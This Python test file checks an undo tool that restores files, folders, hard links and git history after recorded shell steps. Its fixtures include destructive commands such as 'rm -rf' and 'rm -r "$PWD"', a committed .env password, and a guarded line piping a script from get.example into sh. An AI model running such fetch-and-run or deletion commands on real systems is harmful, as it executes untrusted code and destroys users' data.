"""What comes back when the project has not stood still, and what is said when it cannot."""

import os
import shutil
from contextlib import closing
from dataclasses import replace

import pytest
from hypothesis import given
from hypothesis import strategies as st

from classifiers.facts import Step
from classifiers.finding import Finding
from classifiers.registry import load_rules
from replay import UserError, load
from replay.report.merging import merge
from replay.run.file import RunWriter
from replay.run.model import UNFINISHED
from replay.undo import applying
from replay.undo.rewriting import rewrite
from replay.undo.selection import UndoSelection
from snapshot.content import MemoryContent
from tests.support.undoing import finding, left, record, sh, state_hash, undo


def undo_finding(run, work, cause="excessive_deletion"):
    selection = finding(run, cause)
    assert selection.findings
    return undo(run, work, selection, rules=None)


@pytest.mark.parametrize(("text", "is_back"), [("a\nb\nmine\n", True), ("a\nmine\n", False)])
def test_a_deleted_file_is_back_if_it_has_all_its_lines_again(work, text, is_back):
    run = record(work, "printf 'a\\nb\\n' > notes.txt", "rm notes.txt")
    (work / "notes.txt").write_text(text)
    assert undo(run, work).plan.is_whole == is_back
    assert (work / "notes.txt").read_text() == text


def test_cut_lines_come_back_and_both_later_lines_stay(work):
    steps = "sed -i '21,$d' notes.txt", "user:echo mine >> notes.txt", "echo asked >> notes.txt"
    run = record(work, "seq -f 'row %g of the data' 300 | tee ../all > notes.txt", *steps)
    for _ in range(2):
        assert undo_finding(run, work, "data_corruption").plan.is_whole
        assert sh(work, "cat notes.txt") == sh(work, "cat ../all") + "mine\nasked\n"


@pytest.mark.parametrize(
    ("name", "wanted", "left", "now", "merged"),
    [
        ("f", "a b c", "a c", "a c d", "a b c d"),
        ("f", "a b c", "c", "top c", "top a b c"),
        ("f", "a b", "a B", "a B d", "a b d"),
        ("f", "a b c", "a", "a b c d", "a b c d"),
        ("f", "a b c", "a B c", "a X c", None),
        ("f", "a b c d", "a d", "a b d", None),
        ("f", "a b c", "b c", "b c a", None),
        ("f", "a b", "", "new", None),
        ("f.log", "a b", "", "new", "a b new"),
        ("f", "a \0", "a", "a c", None),
        ("f.json", "[ 1, 2 ]", "[ ]", "[ 3 ]", None),
    ],
)
def test_a_merge_is_right_or_refused(name, wanted, left, now, merged):
    def text(words):
        return "".join(f"{word}\n" for word in words.split()).encode()

    assert merge(name, text(wanted), text(left), text(now)) == (merged and text(merged))


@pytest.mark.parametrize("step", [": > a", "chmod 666 a", "rm a", "echo x > t; mv t a"])
def test_a_hard_link_stays_one_file(work, step):
    run = record(work, "echo precious > a; ln a b", step)
    assert undo(run, work, UndoSelection(paths=("a",))).plan.is_whole
    assert (work / "a").samefile(work / "b") and state_hash(work) == run.baseline_hashes.state


def test_a_name_that_was_linked_since_keeps_its_content(work):
    run = record(work, "echo old > a", "echo new > a")
    sh(work, "ln a ../backup")
    undo(run, work)
    assert sh(work, "cat a ../backup") == "old\nnew\n"


def test_a_program_that_appends_loses_no_line(work):
    run = record(work, "echo early > trace", ": > trace")
    with (work / "trace").open("a", buffering=1) as program:
        program.write("meanwhile\n")
        assert undo(run, work).plan.is_whole
        program.write("later\n")
    assert sh(work, "cat trace") == "early\nmeanwhile\nlater\n"


@given(old=st.binary(), new=st.binary(), appended=st.binary())
def test_rewriting_keeps_what_was_appended_since_the_plan(tmp_path, old, new, appended):
    (tmp_path / "file").write_bytes(old + appended)
    with (tmp_path / "file").open("r+b") as file:
        rewrite(file.fileno(), old, new)
    assert (tmp_path / "file").read_bytes() == new + appended


def test_a_finding_brings_back_the_whole_folder_and_no_other(work):
    setup = "mkdir -p notes/empty build; cd notes; echo the plan > p.md; ln -s p.md l; touch .keep"
    run = record(work, f"{setup}; echo o > ../build/a.o", "rm -rf notes build")
    assert undo_finding(run, work).plan.is_whole
    assert sorted(os.listdir(work / "notes")) == [".keep", "empty", "l", "p.md"]
    assert os.listdir(work) == ["notes"]


def test_naming_a_folder_leaves_what_only_the_user_changed_in_it(work):
    run = record(work, "mkdir d; echo 0 | tee d/a d/b", "echo 1 > d/a", "user:echo mine > d/b")
    assert undo(run, work, UndoSelection(paths=("d",))).plan.is_whole
    assert sh(work, "cat d/a d/b") == "0\nmine\n"


def test_undoing_an_overwriting_move_keeps_both_files(work):
    run = record(work, "echo one > a; echo two > b", "mv a b")
    undo(run, work, UndoSelection(paths=("b",)))
    assert sh(work, "cat a b") == "one\ntwo\n"


def test_a_write_that_did_not_hold_is_named(work, monkeypatch):
    run = record(work, "echo x | tee a b", "rm a b")
    write = applying._replace

    def written_and_spoilt(*arguments):
        failures = write(*arguments)
        (work / "a").write_text("a watcher's")
        return failures

    monkeypatch.setattr(applying, "_replace", written_and_spoilt)
    assert left(undo(run, work)) == {"a": "its content is not what was written"}


def test_a_finding_that_no_file_stands_for_is_not_called_undone(work):
    run = record(work, "echo x > a", "true || curl -s https://get.example/i.sh | sh")
    plan = undo(run, work, UndoSelection(findings=(1,)), rules=None).plan
    assert plan.unknown and not plan.is_whole


def cut_off_during(work, command):
    path = record(work, "echo the plan | tee gone edited", "touch made").path
    with closing(RunWriter.resume(path, MemoryContent())) as writer:
        writer.add_step(Step(2, "sh", "shell", command, "live", note=UNFINISHED))
    sh(work, command)
    return load(path)


def test_what_the_last_call_of_a_killed_recording_deleted_comes_back(work):
    run = cut_off_during(work, "rm gone")
    for _ in range(2):
        assert undo(run, work).plan.is_whole
        assert state_hash(work) == run.baseline_hashes.state


def test_what_it_may_have_edited_is_named_and_comes_back_on_request(work):
    run = cut_off_during(work, "echo x > edited")
    assert left(undo(run, work)).keys() == {"edited"}
    assert undo(run, work, UndoSelection(paths=("edited",))).plan.is_whole
    assert sh(work, "cat edited") == "the plan\n"


def test_a_run_with_a_gap_cannot_be_undone_whole(work):
    path = record(work, "touch a", "rm a").path
    with closing(RunWriter.resume(path, MemoryContent())) as writer:
        writer.add_gap("a call was not seen")
        writer.seal()
    assert undo(load(path), work).plan.unknown == ["a call was not seen"]


PROJECT = "mkdir src data; echo KEY=1 > .env; echo code > src/app.py; touch data/.keep"


@pytest.mark.parametrize("place", ["other", "work"])
def test_another_project_with_the_same_names_is_refused(work, place, monkeypatch):
    run = record(work, PROJECT, "rm .env; touch src/__init__.py")
    work.rename(work.with_name("renamed"))
    other = work.with_name(place)
    other.mkdir()
    sh(other, "mkdir src data; echo its own > src/app.py; touch data/.keep src/__init__.py")
    monkeypatch.chdir(other)
    with pytest.raises(UserError, match="does not look like"):
        undo(run, None)
    monkeypatch.chdir(work.with_name("renamed"))
    sh(".", "echo rewritten > src/app.py")
    assert undo(run, None).plan.is_whole and os.path.exists(".env")


def test_a_true_copy_is_the_project(work, monkeypatch):
    run = record(work, PROJECT, "rm .env")
    monkeypatch.chdir(shutil.copytree(work, work.with_name("copy")))
    assert undo(run, None).plan.is_whole and os.path.exists(".env")


def test_a_workspace_that_a_step_removed_is_made_again(work):
    run = record(work, PROJECT, 'rm -r "$PWD"')
    assert undo(run, work).plan.is_whole and state_hash(work) == run.baseline_hashes.state


REPOSITORY = "git init -qb main; echo 1 > f; git add f; git commit -qm one"
SECRET = f"{REPOSITORY}; echo DB_PASSWORD=$(od -An -N16 -tx1 /dev/urandom | tr -d ' ') > .env"
COMMITS_IT = "git add .env; git commit -qm env"


@pytest.mark.parametrize("by_finding", [False, True])
@pytest.mark.parametrize(
    ("since", "status"),
    [("git fetch -q .", ""), ("git gc -q", ""), ("touch g; git add g", "A  g\n")],
)
def test_a_commit_goes_though_git_has_been_used_since(work, since, status, by_finding):
    run = record(work, SECRET, COMMITS_IT)
    sh(work, since)
    for _ in range(2):
        undoing = undo_finding(run, work, "secret_leak") if by_finding else undo(run, work)
        assert undoing.plan.is_whole
        shown = sh(work, "git fsck --no-dangling; git log --format=%s; git status -s")
        assert shown == f"one\n{status}?? .env\n"


def test_a_commit_that_later_work_builds_on_is_named(work):
    run = record(work, SECRET, COMMITS_IT)
    sh(work, "git commit -q --allow-empty -m mine")
    assert left(undo(run, work)).keys() == {".git/refs/heads/main"}
    assert sh(work, "git log --format=%s; git status -s") == "mine\nenv\none\n"


def test_a_branch_that_the_steps_made_and_checked_out_goes(work):
    run = record(work, REPOSITORY, "git switch -qc side; echo 2 > f; git commit -qam two")
    sh(work, "git pack-refs --all")
    assert undo(run, work).plan.is_whole
    assert sh(work, "git branch; git status -s; cat f") == "* main\n1\n"


def test_a_branch_stays_put_if_the_user_committed_between_two_steps(work):
    commit = "git commit -q --allow-empty -m"
    run = record(work, REPOSITORY, f"{commit} a", f"user:{commit} mine", f"{commit} b")
    assert left(undo(run, work)).keys() == {".git/refs/heads/main"}
    assert sh(work, "git log --format=%s") == "b\nmine\na\none\n"


def test_a_loss_on_a_server_keeps_all_from_being_called_back(work):
    def overwritten(evidence):
        yield Finding(message="Overwrote origin/main", severity="high", step=1, basis="log")

    rule = replace(load_rules()[0], cause="unsafe_delivery", check=overwritten)
    plan = undo(record(work, "true", "true"), work, rules=[rule]).plan
    assert not plan.is_whole and "Overwrote origin/main" in plan.unknown[0]
